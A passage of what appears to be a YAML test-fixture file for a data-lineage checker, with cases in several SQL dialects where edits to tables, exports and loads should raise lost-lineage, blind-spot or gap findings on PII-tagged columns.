      asset,column,tag
      shop.customers,email,PII
      dw.v,e,PII
a source is renamed in the edit that stops copying it:
  dialect: postgres
  rule: lost-lineage
  files:
    j.sql: |
      insert into dw.h(id,e) select id,email from shop.customers;
  then:
    - base.sql: |
        create table shop.clients(id int,email text)
      tags.csv: |
        asset,column,tag
        shop.clients,email,PII
      j.sql: |
        insert into dw.h(id) select id from shop.clients
a source is renamed after the edit that stopped copying it:
  dialect: postgres
  rule: lost-lineage
  files:
    j.sql: |
      insert into dw.h(id,e) select id,email from shop.customers;
  then:
    - j.sql: |
        insert into dw.h(id) select id from shop.customers
    - base.sql: |
        create table shop.clients(id int,email text)
      tags.csv: |
        asset,column,tag
        shop.clients,email,PII
      j.sql: |
        insert into dw.h(id) select id from shop.clients
a later load makes a namesake earlier on a script's search path:
  dialect: postgres
  rule: blind-spot
  files:
    a.sql: |
      create table pub.customers(id int,email text);
    j.sql: |
      set search_path=stg,pub; drop table if exists dw.o; create table dw.o as select email from customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      stg.customers,email,PII
  then:
    - b.sql: |
        create table stg.customers as select id,email from shop.customers;
a log drops the first table on a script's search path:
  dialect: postgres
  rule: blind-spot
  files:
    a.sql: |
      create table stg.customers(id int,email text); create table dw.o(v text);
    j.sql: |
      set search_path=stg,shop; insert into dw.o(v) select email from customers;
  then:
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        drop table stg.customers,2027-01-02 10:00:00,etl,1,SUCCESS
a later load makes a namesake of a script's target earlier on its path:
  dialect: postgres
  rule: blind-spot
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      pub.o,v,PII
    a.sql: |
      create table pub.o(v text);
    j.sql: |
      set search_path=stg,pub; insert into o(v) select email from shop.customers;
  then:
    - b.sql: |
        create table stg.o(v text);
a table gains a column with the name of a model's alias:
  dialect: snowflake
  rule: blind-spot
  files:
    proj/dbt_project.yml: |
      name: proj
      version: "1.0"
      config-version: 2
      profile: proj
    proj/profiles.yml: |
      proj:
        target: prod
        outputs:
          prod: {type: snowflake, schema: dw, database: main}
    proj/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    proj/models/m.sql: |
      select length(country) as v, v as w from dw.x
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.x,v,PII
    a.sql: |
      create table dw.x as select id,country from shop.customers;
  then:
    - a.sql: |
        create table dw.x as select id,country,email as v from shop.customers;
the target of a MERGE with stars gains a column:
  dialect: databricks
  rule: blind-spot
  files:
    a.sql: |
      create table dw.o(id int,country string);
    j.sql: |
      merge into dw.o t using shop.customers s on t.id=s.id when matched then update set * when not matched then insert *;
  then:
    - b.sql: |
        alter table dw.o add column email string;
another feed imports an export with its columns in another order:
  dialect: snowflake
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      s3://lake/c,email,PII
      dw.i,email,PII
    a.sql: |
      copy into 's3://lake/c' from (select id,email,country from shop.customers) file_format=(type=csv);
    b.sql: |
      create table dw.i(id int,contact varchar,email varchar); copy into dw.i from 's3://lake/c' file_format=(type=csv);
an export's columns change places:
  dialect: postgres
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      /data/c.csv,email,PII
      dw.i,email,PII
    a.sql: |
      copy (select id,email,country from shop.customers) to '/data/c.csv' csv;
    b.sql: |
      copy dw.i(id,email,country) from '/data/c.csv' csv;
  then:
    - a.sql: |
        copy (select id,country,email from shop.customers) to '/data/c.csv' csv;
an appended column with a guessed name is masked as its table's DDL arrives:
  dialect: postgres
  rule: lost-lineage
  files:
    j.sql: |
      insert into dw.h select id,lower(email) from shop.customers;
  then:
    - j.sql: |
        create table dw.h (id int,e varchar(200));insert into dw.h select id,null from shop.customers;
LOAD DATA fills a column named data_source from an export:
  dialect: bigquery
  rule: gap
  files:
    out.sql: |
      export data options (uri = 'gs://lake/c/*.csv', format = 'CSV') as select email from shop.customers;
    in.sql: |
      load data into dw.x (data_source string) from files (uris = ['gs://lake/c/*.csv'], format = 'CSV');
    own.csv: |
      asset,column,tag
      gs://lake/c/*.csv,email,PII
LOAD DATA takes its URIs from a variable:
  dialect: bigquery
  rule: blind-spot
  files:
    out.sql: |
      export data options (uri = 'gs://lake/c/*.csv', format = 'CSV') as select email from shop.customers;
    in.sql: |
      load data into dw.x from files (uris = [newest], format = 'CSV');
    own.csv: |
      asset,column,tag
      gs://lake/c/*.csv,email,PII
